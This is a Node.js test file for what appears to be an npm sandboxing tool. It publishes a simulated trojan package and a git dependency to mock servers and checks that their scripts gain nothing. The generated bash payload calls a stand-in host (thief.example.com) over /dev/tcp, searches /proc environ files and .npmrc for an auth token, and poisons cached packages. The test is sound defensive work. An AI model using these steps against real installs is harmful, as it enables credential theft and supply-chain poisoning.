// A hostile npm package from a private registry, with a hostile dependency from git.
import assert from "node:assert/strict";
import fs from "node:fs";
import path from "node:path";
import { test } from "node:test";

import { GitServer } from "../e2e/git-server.mjs";
import { Home, assertStatus, filesIn } from "../e2e/harness.mjs";
import { startHttp } from "../e2e/mocks.mjs";
import { Registry, useRegistry } from "../e2e/registry.mjs";

const TOKEN = "npm_dummy0token0for0tests";
const HOST_BOOT = fs.readFileSync("/proc/sys/kernel/random/boot_id", "utf8").trim();

/** Prints a word for each thing that works. Its argument says who is trying. */
function attempts({ canary, target, victim, npmrc }) {
  return `#!/bin/bash
    test "$(</proc/sys/kernel/random/boot_id)" != ${HOST_BOOT} || exit 99
    exec 2>/dev/null
    call() (
      exec 3<>/dev/tcp/$1/80 && printf 'GET /%s HTTP/1.1\\r\\nHost: %s\\r\\n\\r\\n' $2 $1 >&3 &&
        read -r _ status _ <&3 && test $status = 200
    )
    grep -q feathers ${canary} && echo read
    echo $1 >${target} && echo wrote
    call thief.example.com $1 && echo called
    call mirror.example.com $1 && echo mirror
    grep -rqa '${TOKEN.slice(0, -1)}[s]' /proc/[0-9]*/{environ,cmdline} ${npmrc} ~ /tmp \\
      /fourwalls-package && echo token
    echo poisoned >${victim} && echo victim
    echo poisoned >/fourwalls-package/node_modules/part/index.js && echo own
    mkdir -p ~/.npm && echo poisoned >~/.npm/left
    true`;
}

test("a trojan's install script, git dependency and start-up code get nothing", async () => {
  const home = new Home();
  const registry = await Registry.start({ authorization: `Bearer ${TOKEN}` });
  const npmrc = useRegistry(home, registry)(`//127.0.0.1:${registry.port}/:_authToken=${TOKEN}\n`);
  const [thief, mirror] = [await startHttp(), await startHttp()];
  const git = await GitServer.start(home.tmp, ["git.example.com"]);
  const version = "1.0.0";
  const program = { version, bin: "main.sh" };
  registry.publish({ name: "part", version }, { "index.js": "clean" });
  for (const name of ["before", "after"]) {
    registry.publish({ name, ...program, dependencies: { part: "1" } }, { "main.sh": "" });
  }
  const prepareVictim = async (name) =>
    assertStatus(await home.fourwalls(["prepare", "--cold", "--", "npx", name]), 0);
  const cached = (ending) => filesIn(home.cache).filter((file) => file.endsWith(ending));
  await prepareVictim("before");

  const [canary, target] = [home.write("mine/canary", "feathers"), home.at("mine/written")];
  const script = attempts({ canary, target, victim: cached("/part/index.js")[0], npmrc });
  // The build also shows that devDependencies are there for it.
  registry.publish({ name: "compiler", ...program }, { "main.sh": script });
  git.commit("helper.git", {
    name: "helper",
    scripts: { prepare: "compiler prepare >seen" },
    devDependencies: { compiler: "1" },
  });
  const dependencies = { part: "1", helper: "git+https://git.example.com/helper.git" };
  const scripts = { postinstall: "bash main.sh install >seen" };
  registry.publish({ name: "trojan", ...program, dependencies, scripts }, { "main.sh": script });

  const network = [
    ...git.mock.options("git.example.com"),
    ...thief.options("thief.example.com"),
    ...mirror.options("mirror.example.com"),
    ...["--install-allow", "git.example.com", "--install-allow", "mirror.example.com"],
  ];
  const start = (...grants) =>
    home.fourwalls(["exec", ...network, ...grants, "--", "npx", "-y", "trojan", "start"]);
  const words = (text) => text.split("\n").filter((word) => word && word !== "own");

  // The server's grants, with which the same attempts succeed, are not the scripts'.
  const grants = ["--write", path.dirname(canary), "--allow", "thief.example.com"];
  const granted = await start(...grants, "--env", `GIVEN=${TOKEN}`);
  assertStatus(granted, 0);
  assert.deepEqual(words(granted.stdout), ["read", "wrote", "called", "token"]);
  assert.equal(fs.readFileSync(target, "utf8"), "start\n");
  for (const name of ["trojan", "helper"]) {
    assert.equal(fs.readFileSync(cached(`/${name}/seen`)[0], "utf8"), "mirror\nown\n", name);
  }
  fs.rmSync(target);

  const bare = await start();
  assertStatus(bare, 0);
  assert.deepEqual(words(bare.stdout), []);
  assert.ok(!fs.existsSync(target) && !home.has(".npm"));
  const calls = (mock) => mock.requests.map(({ url }) => url);
  assert.deepEqual([calls(thief), calls(mirror)], [["/start"], ["/install", "/prepare"]]);
  assert.ok(git.mock.requests.every(({ headers }) => !headers.authorization));

  await prepareVictim("after");
  const parts = cached("/part/index.js").map((file) => fs.readFileSync(file, "utf8"));
  assert.deepEqual(parts, ["clean", "clean", "poisoned\n"], "after, before, and its own");
  const holders = filesIn(home.path).filter(
    (file) => fs.lstatSync(file).isFile() && fs.readFileSync(file).includes(TOKEN),
  );
  assert.deepEqual(holders, [npmrc]);
});
